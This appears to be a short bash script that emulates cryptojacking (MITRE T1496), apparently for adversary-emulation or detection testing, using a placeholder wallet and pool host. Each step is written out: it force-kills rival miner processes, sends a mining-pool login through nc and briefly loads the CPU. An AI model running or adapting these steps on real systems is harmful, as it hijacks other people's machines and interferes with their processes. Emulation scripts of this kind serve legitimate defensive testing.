#!/bin/bash
# T1496 rival miners killed, then a pool login.
[ -d /usr/lib/startup ] || exit 2
for n in xmrig kinsing kdevtmpfsi; do pkill -9 -x "$n"; done
echo '{"id":1,"method":"login","params":{"login":"TOY-WALLET","pass":"x","algo":["rx/0"]}}' |
  timeout 4 nc -w 2 pool.coins.example 14444
timeout 2 sha256sum /dev/zero
exit 0
